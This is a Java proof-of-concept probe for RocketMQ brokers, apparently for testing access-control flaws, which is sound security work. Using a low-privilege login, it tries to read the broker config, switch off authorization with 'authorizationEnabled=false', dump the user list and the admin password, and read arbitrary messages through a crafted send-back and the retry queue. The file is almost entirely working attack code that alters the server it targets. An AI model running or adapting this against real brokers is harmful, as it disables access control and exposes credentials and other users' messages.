import java.util.*;
import org.apache.rocketmq.acl.common.*;
import org.apache.rocketmq.client.consumer.*;
import org.apache.rocketmq.client.impl.*;
import org.apache.rocketmq.client.producer.*;
import org.apache.rocketmq.common.message.*;

/**
 * What one login can do beyond its grants, with RocketMQ's stock Java client. It prints lines of "= KEY VALUE".
 * The arguments are ADDRESS USER PASSWORD and one of:
 *
 * <pre>
 * admin                               the server's config and users, and whether it takes a setting
 * sendback BROKER_NAME TOPIC GROUP OFFSET  sends back the message at that offset of the commit log, and reads the group's retries
 * </pre>
 */
@SuppressWarnings("deprecation")
public class Grants {
  interface Call { Object run() throws Exception; }

  static void attempt(String key, Call call) {
    try {
      System.out.println("= " + key + " " + String.valueOf(call.run()).replace('\n', ' '));
    } catch (Exception e) {
      System.out.println("= " + key + " refused: " + String.valueOf(e.getMessage()).split("\n")[0].replace("Exception", ""));
    }
  }

  public static void main(String[] args) throws Exception {
    String address = args[0];
    var consumer = new DefaultMQPullConsumer(args.length > 6 ? args[6] : "unused", new AclClientRPCHook(new SessionCredentials(args[1], args[2])));
    consumer.setNamesrvAddr(address);
    consumer.start();
    MQClientAPIImpl api = consumer.getDefaultMQPullConsumerImpl().getRebalanceImpl().getmQClientFactory().getMQClientAPIImpl();
    if (args[3].equals("admin")) {
      attempt("config", () -> api.getBrokerConfig(address, 20000));
      attempt("setting", () -> {
        var settings = new Properties();
        settings.setProperty("authorizationEnabled", "false");
        api.updateBrokerConfig(address, settings, 20000);
        return "taken";
      });
      attempt("users", () -> com.alibaba.fastjson2.JSON.toJSONString(api.listUser(address, null, 20000)));
      attempt("admin", () -> api.getUser(address, "admin", 20000).getPassword());
    } else {
      var message = new MessageExt();
      message.setTopic(args[5]);
      message.setCommitLogOffset(Long.parseLong(args[7]));
      attempt("sendback", () -> {
        api.consumerSendMessageBack(address, args[4], message, args[6], 1, 20000, 16);
        return "taken";
      });
      attempt("retries", () -> {
        var queue = new MessageQueue("%RETRY%" + args[6], args[4], 0);
        for (int s = 0; ; s++, Thread.sleep(1000)) {
          try {
            var found = consumer.pull(queue, "*", 0, 1).getMsgFoundList();
            if (found != null) return new String(found.get(0).getBody());
          } catch (Exception e) {
            if (s >= 40) throw e;
          }
          if (s >= 40) return "none";
        }
      });
    }
    Runtime.getRuntime().halt(0);
  }
}
